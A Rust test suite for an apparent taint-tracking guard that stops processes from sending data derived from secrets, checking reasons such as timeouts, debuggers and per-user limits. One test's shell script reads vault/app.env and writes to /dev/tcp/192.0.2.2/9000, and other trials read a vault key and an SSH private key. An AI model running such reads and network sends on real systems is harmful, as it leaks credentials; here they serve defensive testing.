//! Where there can be no twin, taint alone decides, and the event says why.

use std::io::{Read, pipe};

use super::*;
use crate::harness::faults::RemoteMount;

const USER_PAIRS: usize = 16;

pub fn trials() -> Vec<Trial> {
    trials![with_twins: each_obstacle_is_named,
        a_twin_that_hangs_times_out,
        slow_a_hung_mount_costs_only_the_twin_that_uses_it,
        a_user_has_a_share_of_the_pairs,
    ]
}

#[track_caller]
fn is_stopped_by(obstacle: &str, got: impl FnOnce() -> Vec<u8>) {
    let events = Events::from_now();
    assert_eq!((got(), obstacles(&events)), (vec![], vec![obstacle.into()]));
}

/// Reads a secret, does something, and sends what has nothing to do with it.
fn reports_after(deed: impl FnOnce(&[u8])) -> Vec<u8> {
    gets(ROOT, || learn("vault/key").map(deed).and_then(|()| send(REPORT)))
}

fn each_obstacle_is_named() {
    assert_eq!(reports_after(|_| {}), REPORT);
    is_stopped_by("differs", || gets(ROOT, || send(learn("vault/key")?)));
    is_stopped_by("diverged", || reports_after(|secret| _ = secret[0] == b't' && exists("etc")));
    is_stopped_by("threads", || reports_after(|_| std::thread::spawn(|| {}).join().unwrap()));
    is_stopped_by("unsupported", || reports_after(|_| _ = nix::sys::prctl::get_dumpable()));

    settings();
    let script = |before: &str, within: &str| {
        let report = "read line < vault/app.env; echo report > /dev/tcp/192.0.2.2/9000";
        arrives(ROOT, &format!("{before} bash -c '{within} {report}'"))
    };
    assert_eq!(script("", ""), REPORT);
    is_stopped_by("debugger", || script("strace -o /dev/null", ""));
    is_stopped_by("sigcont", || script("", "trap : CONT;"));
}

fn a_twin_that_hangs_times_out() {
    let spin = |secret: &[u8]| while std::hint::black_box(secret)[0] == b'x' {};
    is_stopped_by("timeout", || reports_after(spin));
    assert_eq!(living_twins(), 0);
}

fn slow_a_hung_mount_costs_only_the_twin_that_uses_it() {
    for (number, usage) in ["os.write(out, page)", "os.write(far, key)"].iter().enumerate() {
        let mount = RemoteMount::new("etc", &format!("far{number}"));
        let script = format!(
            "import mmap, os
out, far = os.open('out', os.O_WRONLY | os.O_CREAT), os.open('far{number}/config', os.O_RDWR)
page, go = mmap.mmap(far, 0, mmap.MAP_PRIVATE), os.open('go', os.O_RDWR)
key = open('vault/key', 'rb').read()
os.read(go, 1)
{usage}"
        );
        must("rm -f go; mkfifo go");
        fs::write("user.py", script).unwrap();
        let user = start_as(ROOT, "exec python3 -IS user.py");
        eventually("it has a twin", || paired() == [user.0.as_raw() as u32]);
        mount.hang();
        fs::write("go", ".").unwrap();
        eventually("it has lost its twin", || paired().is_empty());
        assert_eq!(reports_after(|_| {}), REPORT);
        assert!(!sxnd::log().contains("the tracer is stuck"));
        drop(mount);
        user.status();
    }
}

fn a_user_has_a_share_of_the_pairs() {
    directory("home/.ssh", MALLORY, 0o700);
    file("home/.ssh/id_a", SECRET, MALLORY, 0o600);
    let (waiting, mut release) = pipe().unwrap();
    let wait = || learn("home/.ssh/id_a").and_then(|_| (&waiting).read_exact(&mut [0]));
    // One at a time: on a slow machine, the last of a burst would wait too long for the tracer.
    let mut others = Vec::new();
    for count in 1..=USER_PAIRS {
        others.push(spawn(MALLORY, wait));
        eventually("it is paired", || paired().len() == count);
    }
    let report = || learn("home/.ssh/id_a").and_then(|_| send(REPORT));
    is_stopped_by("limit", || gets(MALLORY, report));
    assert_eq!(gets(ROOT, report), REPORT);
    release.write_all(&[0; USER_PAIRS]).unwrap();
    assert!(others.into_iter().all(Process::succeeds));
    assert_eq!(gets(MALLORY, report), REPORT);
}
